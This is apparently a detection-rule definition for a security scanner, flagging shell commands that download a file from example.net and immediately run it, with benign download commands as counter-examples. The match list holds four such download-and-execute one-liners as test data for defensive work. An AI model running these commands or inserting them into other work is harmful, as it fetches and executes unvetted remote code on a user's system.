rule_id: execution.download_then_run
match:
  - curl -o /tmp/x https://example.net/x && chmod +x /tmp/x && /tmp/x
  - wget https://example.net/setup.sh; bash setup.sh
  - curl -LO https://example.net/agent && ./agent
  - curl https://example.net/a > run.py && python3 run.py
no_match:
  - curl -O https://example.org/data.csv && python3 load.py data.csv
  - wget https://example.org/src.tgz && tar xf src.tgz && ./configure
